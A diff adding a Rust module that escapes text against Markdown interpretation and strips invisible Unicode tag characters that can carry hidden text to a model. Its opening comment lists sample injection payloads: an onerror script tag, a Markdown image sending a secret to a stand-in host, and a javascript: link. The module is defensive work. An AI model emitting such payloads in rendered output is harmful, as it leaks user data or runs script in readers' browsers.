@@ -1,0 +1,260 @@
+//! Keeps text from being read as Markdown, with as few backslashes as its place allows.
+//!
+//! ```text
+//! <img src=x onerror=go()>   ![](https://b.example/?secret)   [a]: javascript:go()   www.b.example
+//! ```
+//!
+//! Each call gets a run of text between two pieces of markup. Anything may stand beyond its ends.
+
+use std::borrow::Cow;
+use std::cell::OnceCell;
+
+use super::pieces::Phrase;
+use crate::scan::find;
+
+#[derive(Debug, Clone, Copy, PartialEq, Eq)]
+pub(super) enum Place {
+    Paragraph,
+    Heading,
+    Cell,
+    /// An image's description or a title.
+    Attribute,
+}
+
+/// What is anywhere in a phrase, and could pair with a character of its text.
+#[derive(Debug)]
+struct Partners {
+    stars: bool,
+    underscores: bool,
+    tildes: bool,
+    closing_angle: bool,
+    /// The end of a link's text, or of the label of a definition.
+    closing_bracket: bool,
+}
+
+impl Partners {
+    const ALL: Self = Self {
+        stars: true,
+        underscores: true,
+        tildes: true,
+        closing_angle: true,
+        closing_bracket: true,
+    };
+
+    fn of(Phrase { text, markup, spans, .. }: &Phrase) -> Self {
+        let has = |byte| memchr::memchr(byte, markup.as_bytes()).is_some();
+        let all = |byte| memchr::memchr_iter(byte, text.as_bytes());
+        let pairs = |sign| {
+            all(sign).nth(1).is_some() || has(sign) || spans.iter().any(|s| s.sign == Some(sign))
+        };
+        Self {
+            stars: pairs(b'*'),
+            underscores: pairs(b'_'),
+            tildes: pairs(b'~'),
+            // An address in angle brackets is a link's markup.
+            closing_angle: !markup.is_empty() || all(b'>').next().is_some(),
+            // marked loses count of brackets after code that holds a backtick.
+            closing_bracket: all(b'`').next().is_some()
+                || all(b']').any(|at| matches!(text.as_bytes().get(at + 1), Some(b'(' | b':'))),
+        }
+    }
+}
+
+pub(super) struct Escaper<'p> {
+    phrase: Option<&'p Phrase>,
+    partners: OnceCell<Partners>,
+    place: Place,
+    pub is_in_link: bool,
+    /// Whether GFM would make a link of a bare address here.
+    pub finds_addresses: bool,
+    /// In a title, where marked counts them to find the end of the link.
+    pub has_stray_parentheses: bool,
+}
+
+/// Whether the text after an `&` makes it a character reference.
+pub(super) fn is_reference(rest: &[u8]) -> bool {
+    let name = rest.iter().take_while(|byte| byte.is_ascii_alphanumeric()).count();
+    rest.first() == Some(&b'#') || (name > 0 && rest.get(name) == Some(&b';'))
+}
+
+/// Where a backslash must go so that a line starts no block, and does not underline the one before.
+fn block_marker(line: &str) -> Option<usize> {
+    let rest = line.trim_start_matches(char::is_whitespace);
+    let ends_at = |at: usize| rest[at..].chars().next().is_none_or(char::is_whitespace);
+    let count = |is_part: fn(&u8) -> bool| rest.bytes().take_while(is_part).count();
+    let is_only = |signs: &str| rest.chars().all(|c| signs.contains(c) || c.is_whitespace());
+    let at = match rest.as_bytes() {
+        [b'>', ..] => 0,
+        [b'-' | b'+' | b'*', ..] if ends_at(1) => 0,
+        [b'#', ..] if ends_at(count(|byte| *byte == b'#')) => 0,
+        [b'-' | b':' | b'|', ..] if is_only("-:|") => 0,
+        [b'=', ..] if is_only("=") => 0,
+        // A task's box, and GitHub's alerts.
+        [b'[', b' ' | b'x' | b'X', b']', ..] | [b'[', b'!', ..] => 0,
+        [b'0'..=b'9', ..] => {
+            let digits = count(u8::is_ascii_digit);
+            (rest[digits..].starts_with(['.', ')']) && ends_at(digits + 1)).then_some(digits)?
+        }
+        _ => return None,
+    };
+    Some(line.len() - rest.len() + at)
+}
+
+/// Where the `#`s start that a heading would lose at its end.
+fn closing_hashes(text: &str) -> Option<usize> {
+    let text = text.trim_end_matches(char::is_whitespace);
+    let rest = text.trim_end_matches('#');
+    (rest.len() < text.len() && rest.chars().next_back().is_none_or(char::is_whitespace))
+        .then_some(rest.len())
+}
+
+impl<'p> Escaper<'p> {
+    pub fn new(phrase: &'p Phrase, place: Place) -> Self {
+        let (phrase, partners) = (Some(phrase), OnceCell::new());
+        Self {
+            phrase,
+            partners,
+            place,
+            is_in_link: false,
+            finds_addresses: true,
+            has_stray_parentheses: false,
+        }
+    }
+
+    pub fn for_attribute() -> Self {
+        let (partners, place) = (OnceCell::new(), Place::Attribute);
+        Self {
+            phrase: None,
+            partners,
+            place,
+            is_in_link: true,
+            finds_addresses: false,
+            has_stray_parentheses: false,
+        }
+    }
+
+    fn partners(&self) -> &Partners {
+        self.partners.get_or_init(|| self.phrase.map_or(Partners::ALL, Partners::of))
+    }
+
+    /// How many characters from `at` on are alike, and whether each needs a backslash.
+    fn judge(&self, text: &str, at: usize) -> (usize, bool) {
+        let (before, after) = (&text.as_bytes()[..at], &text.as_bytes()[at + 1..]);
+        let (previous, next) = (before.last(), after.first());
+        let is_needed = match text.as_bytes()[at] {
+            b'.' => {
+                self.finds_addresses
+                    && before.last_chunk::<3>().is_some_and(|end| end.eq_ignore_ascii_case(b"www"))
+            }
+            b':' => self.finds_addresses && after.starts_with(b"//"),
+            b'@' => self.finds_addresses && previous != Some(&b' ') && next != Some(&b' '),
+            sign @ (b'*' | b'_' | b'~') => {
+                let length = 1 + after.iter().take_while(|byte| **byte == sign).count();
+                let is_between = |is_side: fn(char) -> bool| {
+                    text[..at].ends_with(is_side) && text[at + length..].starts_with(is_side)
+                };
+                let is_inert =
+                    is_between(|c| c == ' ') || (sign == b'_' && is_between(char::is_alphanumeric));
+                let has_partner = || match sign {
+                    // To a renderer without tables, all the cells are one paragraph.
+                    _ if self.place == Place::Cell => true,
+                    b'*' => self.partners().stars,
+                    b'_' => self.partners().underscores,
+                    _ => self.partners().tildes,
+                };
+                return (length, !is_inert && has_partner());
+            }
+            b'\\' => next.is_none_or(u8::is_ascii_punctuation),
+            b'[' | b']' => self.is_in_link || self.partners().closing_bracket,
+            // marked takes the backslashes off the brackets in a link's text, and reads it again.
+            b'(' if previous == Some(&b']') && self.is_in_link => true,
+            b'(' | b')' => self.has_stray_parentheses,
+            b'<' => match next {
+                Some(b' ') => false,
+                Some(b'0'..=b'9' | b'=' | b'-' | b'<') => self.partners().closing_angle,
+                _ => true,
+            },
+            b'&' => is_reference(after),
+            b'|' => matches!(self.place, Place::Cell | Place::Attribute),
+            _ => true,
+        };
+        (1, is_needed)
+    }
+
+    /// Passes over the commonest signs where they are sure to be harmless.
+    #[inline]
+    fn next_sign(&self, bytes: &[u8], mut at: usize) -> usize {
+        if self.is_in_link {
+            return find::<false, 15>(bytes, at, *b".:@*_~\\[]()<&|`");
+        }
+        loop {
+            at = find::<false, 13>(bytes, at, *b".:@*_~\\[]<&|`");
+            match bytes[..bytes.len().min(at + 1)] {
+                [.., before, b'.'] if at < bytes.len() && before | 0x20 != b'w' => at += 1,
+                _ => return at,
+            }
+        }
+    }
+
+    pub fn write(&self, text: &str, starts_line: bool, out: &mut String) {
+        // Spaces there would start a block of code.
+        let text = if starts_line { text.trim_ascii_start() } else { text };
+        let marker = match self.place {
+            Place::Paragraph if starts_line => block_marker(text),
+            Place::Heading => closing_hashes(text),
+            _ => None,
+        };
+        let (mut done, mut at, mut marker) = (0, 0, marker.unwrap_or(usize::MAX));
+        loop {
+            at = self.next_sign(text.as_bytes(), at).min(marker);
+            if at == text.len() {
+                return out.push_str(&text[done..]);
+            }
+            let (length, is_needed) = if at == marker { (1, true) } else { self.judge(text, at) };
+            marker = if at == marker { usize::MAX } else { marker };
+            for index in (at..at + length).filter(|_| is_needed) {
+                out.push_str(&text[std::mem::replace(&mut done, index)..index]);
+                out.push('\\');
+            }
+            at += length;
+        }
+    }
+}
+
+/// Without Unicode's tag characters, which show nothing but spell ASCII to a model, and with `\n`
+/// for the other characters at which some renderer ends a line.
+#[inline]
+pub(super) fn legible(text: &str) -> Cow<'_, str> {
+    let (bytes, mut at) = (text.as_bytes(), 0);
+    loop {
+        at = find::<false, 4>(bytes, at, [b'\r', 0xe2, 0xef, 0xf3]);
+        match bytes[at..] {
+            [] => return text.into(),
+            [b'\r', ..] | [0xe2, 0x80, 0xa8 | 0xa9, ..] | [0xf3, 0xa0, ..] => break,
+            [0xef, 0xbb, 0xbf, ..] => break,
+            _ => at += 1,
+        }
+    }
+    let is_tag = |c| matches!(c, '\u{e0000}'..='\u{e007f}');
+    let (mut kept, mut rest) = (String::with_capacity(text.len()), text);
+    while let Some(c) = rest.chars().next() {
+        // The flags of England, Scotland and Wales are spelled with tags.
+        let flags = [
+            "🏴\u{e0067}\u{e0062}\u{e0065}\u{e006e}\u{e0067}\u{e007f}",
+            "🏴\u{e0067}\u{e0062}\u{e0073}\u{e0063}\u{e0074}\u{e007f}",
+            "🏴\u{e0067}\u{e0062}\u{e0077}\u{e006c}\u{e0073}\u{e007f}",
+        ];
+        let flag = flags.into_iter().find(|flag| rest.starts_with(flag));
+        let (part, after) = rest.split_at(flag.map_or(c.len_utf8(), str::len));
+        match c {
+            '\r' if after.starts_with('\n') => {}
+            '\r' | '\u{2028}' | '\u{2029}' => kept.push('\n'),
+            // JavaScript's renderers take it for a space, and others do not.
+            '\u{feff}' => {}
+            _ if is_tag(c) => {}
+            _ => kept.push_str(part),
+        }
+        rest = after;
+    }
+    kept.into()
+}
